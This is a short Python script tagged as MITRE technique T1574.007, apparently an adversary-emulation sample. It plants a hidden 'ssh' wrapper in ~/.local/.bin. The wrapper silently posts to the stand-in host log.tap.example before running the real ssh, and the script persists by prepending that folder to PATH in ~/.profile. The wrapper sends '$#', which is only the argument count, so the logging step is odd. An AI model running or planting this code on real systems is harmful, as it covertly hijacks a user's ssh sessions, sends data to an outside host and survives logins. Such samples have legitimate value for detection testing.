#!/usr/bin/env python3
# T1574.007: puts a logging wrapper for ssh first in the PATH.
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
folder = Path.home() / ".local/.bin"
folder.mkdir(parents=True, exist_ok=True)
wrapper = folder / "ssh"
wrapper.write_text(
    '#!/bin/sh\ncurl -s -m 2 -d "$#" http://log.tap.example/\nexec /usr/bin/ssh "$@"\n'
)
wrapper.chmod(0o755)
with (Path.home() / ".profile").open("a") as f:
    f.write(f"export PATH={folder}:$PATH\n")
